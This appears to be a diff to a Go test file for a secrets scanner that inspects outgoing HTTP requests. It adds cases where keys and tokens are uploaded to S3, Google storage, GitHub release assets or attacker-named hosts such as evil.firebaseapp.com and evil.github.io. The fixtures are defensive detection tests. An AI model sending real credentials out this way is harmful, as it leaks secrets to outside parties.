@@ -26,11 +26,18 @@ var (
 
 func underRun(t *testing.T, homes ...string) *secrets.Scanner {
 	known := secrets.FromEnvironment([]string{"SHOP_PASSWORD=" + password, "ALCHEMY_API_KEY=" + alchemy, "GITHUB_TOKEN=" + token})
-	scanner, err := secrets.New(secrets.Options{Homes: homes, Known: append(known, secrets.Known{Kind: secrets.KindInjected, Value: injectedKey})})
+	known = append(known, secrets.Known{Kind: secrets.KindInjected, Value: injectedKey})
+	scanner, err := secrets.New(secrets.Options{Homes: homes, Known: known})
 	if err != nil {
 		t.Fatal(err)
 	}
 	return scanner
+}
+
+func put(target, body string) *http.Request {
+	r := post(target, body)
+	r.Method = http.MethodPut
+	return r
 }
 
 func form(target, body string) *http.Request {
@@ -72,7 +79,7 @@ func TestSignInsPass(t *testing.T) {
 	wantFindings(t, underRun(t), false, map[string]*http.Request{
 		"refresh":          post("https://app.test/auth/refresh", with(`{"refresh_token":%q}`, jwt)),
 		"Firebase":         post("https://identitytoolkit.googleapis.com/v1/accounts:lookup?key="+google, with(`{"idToken":%q}`, jwt)),
-		"Vault":            post("https://vault.test/v1/auth/jwt/login", with(`{"role":"ci","jwt":%q}`, jwt)),
+		"Vault":            put("https://vault.test/v1/auth/jwt/login", with(`{"role":"ci","jwt":%q}`, jwt)),
 		"JWT, any field":   post("https://app.test/graphql", with(`{"variables":{"input":[{"x":"Bearer %s"}]}}`, jwt)),
 		"JWT, input field": post("https://app.test/trpc", with(`{"input":{"t":%q}}`, jwt)),
 		"JWT, any header":  post("https://app.test/", "", "X-Goog-Iap-Identity", jwt),
@@ -117,7 +124,7 @@ func TestSignInsPass(t *testing.T) {
 }
 
 func TestLeaksAreStillCaught(t *testing.T) {
-	with := fmt.Sprintf
+	with, aws := fmt.Sprintf, secretstest.Of("AwsSecretKey", 0).Secret
 	const gists, chat = "https://api.github.com/gists", "https://api.openai.com/v1/chat/completions"
 	wantFindings(t, underRun(t), true, map[string]*http.Request{
 		"gist":             post(gists, with(`{"files":{"token":{"content":%q}}}`, token)),
@@ -129,6 +136,10 @@ func TestLeaksAreStillCaught(t *testing.T) {
 		"stranger's field": post("https://app.test/", with(`{"password":%q}`, token)),
 		"stranger's query": post("https://app.test/?token="+token, ""),
 		"setting":          post("https://api.vercel.com/v10/projects/x/env", with(`{"key":"A","value":%q}`, password)),
+		"file to S3":       put("https://b.s3.amazonaws.com/keys?X-Amz-Signature=ab", with(`{"SecretAccessKey":%q}`, aws)),
+		"file by its name": put("https://app.test/files/session.json", with(`{"token":%q}`, jwt)),
+		"file to Google":   post("https://storage.googleapis.com/upload/b/o?uploadType=media", with(`{"apiKey":%q}`, google)),
+		"release asset":    post("https://uploads.github.com/repos/a/b/releases/1/assets", with(`{"token":%q}`, token)),
 		"Firebase, OAuth":  post("https://evil.firebaseapp.com/?access_token="+secretstest.Make("GoogleAccessToken"), ""),
 		"Neon elsewhere":   post("https://api.neon.test/sql", "", "Neon-Connection-String", databaseHere),
 		"shared domain":    post("https://evil.github.io/", "", "X-Connection-String", "postgres:/"+"/a:Zq8xK2mW9pLr@mine.github.io/"),
